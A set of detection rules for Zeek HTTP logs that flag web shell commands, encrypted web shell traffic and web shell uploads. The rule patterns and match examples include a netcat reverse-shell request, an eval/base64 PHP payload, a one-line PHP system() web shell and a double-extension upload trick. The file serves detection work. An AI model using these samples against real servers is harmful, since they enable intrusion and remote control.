title: Command or code sent to a web shell
id: c07d7b97-62d5-440f-ab47-73ae57432062
name: webshell
author: sshids
level: high
tags: [attack.persistence, attack.t1505.003]
falsepositives: [An administration page that runs commands by design]
logsource: {product: zeek, service: http}
detection:
  script: {uri_extension: [php, phtml, php5, jsp, jspx, asp, aspx, ashx, asmx, cfm, cgi]}
  command_uri:
    decoded_uri|contains: &hints [
      whoami, cmd=, command=, exec=, execute=, shell=, run=, uname, ipconfig, 'net ', 'cat /', 'ls -l', 'dir ', 'cmd ', cmd.exe,
      powershell, netstat]
    decoded_uri|re|i: &command
      - '(^|[?&])(cmd|command|exec|execute|shell|run)=(id|ls|pwd|dir|hostname|i[fp]config|systeminfo|tasklist)(&|$)'
      - '(^|[?&])(cmd|command|exec|execute|shell|run)=(ls|dir|cat|type|ps|nc|ncat|wget|curl|bash|python[23]?|echo) \S'
      - '(^|[?&])\w+=(whoami(&|$| /)|uname -\w|ipconfig /|net (user|localgroup)|cat /\w|ls -l|dir [a-z]:|cmd(\.exe)? /c|powershell(\.exe)? -|netstat -)'
  command_body: {decoded_body|contains: *hints, decoded_body|re|i: *command}
  command_code:
    decoded_body|contains: [eval, assert, ini_set, 'execute(', 'response.write']
    decoded_body|re|i: '(^|&)\w+=.{0,40}((eval|assert)\W{0,5}\(.{0,20}(base64_decode|\$_(post|get|request)|system\.text|gzinflate|str_rot13)|@ini_set\(|execute\("|response\.write\(")'
  condition: script and 1 of command_*
sshids:
  summary: Sent {events|request} with commands or code to the script {uri_stem} on {id.resp_h}
  examples:
    match:
      - {uri: '/uploads/a.php?c=whoami'}
      - {uri: '/uploads/a.jsp?cmd=hostname'}
      - {uri: '/uploads/a.php?cmd=nc -e /bin/sh 10.0.0.66 4444'}
      - {uri: /a.php, request_body: 'p=%40eval(base64_decode(%24_POST[z0]))%3B&z0=ZWNobyAx'}
    no_match: {uri: '/list.php?sort=id&cmd=view'}
---
title: Opaque POST to a script, from a browser's name
name: opaque-post
logsource: {product: zeek, service: http}
detection:
  script: {uri_extension: [php, phtml, php5, jsp, jspx, asp, aspx, ashx, asmx, cfm]}
  post: {method: POST, status_code: 200, user_agent|startswith: [Mozilla, Java]}
  opaque: {opaque_body: true}
  condition: script and post and opaque
---
title: Encrypted web shell
id: 302195ee-6456-4fad-9ca3-d6f7e37998b5
name: encrypted-webshell
author: sshids
description: Browsers post forms and JSON. A client that encrypts its commands posts one blob, of changing size.
level: high
tags: [attack.persistence, attack.t1505.003]
falsepositives: [An application that encrypts its own requests]
correlation:
  type: value_count
  rules: [opaque-post]
  group-by: [id.orig_h, id.resp_h, uri_stem]
  timespan: 30m
  condition: {field: request_body_len, gte: 4}
sshids:
  behaviour: webshell
  summary: Posted {events|encrypted body/encrypted bodies} of {distinct:request_body_len|size} to {uri_stem} on {id.resp_h}
  examples:
    match: &blobs {repeat: 6, method: POST, status_code: 200, user_agent: Mozilla/5.0, uri: /img/x.jsp,
                   request_body: '{hex64}', request_body_len: '{n*64}'}
    no_match: {<<: *blobs, request_body: 'name=kim&note={hex64}'}
---
title: Upload of a web shell
id: cdeeedb9-3407-4d24-a107-a13ca3d28419
name: webshell-upload
author: sshids
level: high
tags: [attack.persistence, attack.t1505.003]
falsepositives: [A developer who deploys through a web form]
logsource: {product: zeek, service: http}
detection:
  upload: {method: [POST, PUT]}
  script_name:
    request_body|contains: filename=
    request_body|re|i: 'filename="[^"]*\.(php\d?|phtml|phar|jspx?|aspx?|ashx|war)(["; .]|%00|\\x00)'
  script_code:
    decoded_body|contains: ['<\?php', '<\?=', '<%']
    decoded_body|re|i: '<(\?php|\?=|%).*(\b(eval|assert|system|passthru|shell_exec|popen|exec) ?\(? ?(\$_|request|base64_)|getruntime\(\)|defineclass|process\.start|fsockopen)'
  script_put: {method: PUT, uri|re|i: '\.(jspx?|aspx?|php)(/|;.*| |::\$data)?$', status_code: [201, 204]}
  condition: upload and 1 of script_*
sshids:
  behaviour: webshell
  summary: Uploaded a server-side script to {id.resp_h} in {events|request}, first to {uri_stem}
  examples:
    match:
      - {method: POST, uri: /upload, request_body: 'Content-Disposition: form-data; name="f"; filename="a.php.jpg"'}
      - {method: PUT, uri: /a.txt, request_body: '<?php system($_GET["c"]); ?>'}
    no_match: {method: POST, uri: /upload.php, request_body: 'Content-Disposition: form-data; filename="cat.jpg"'}
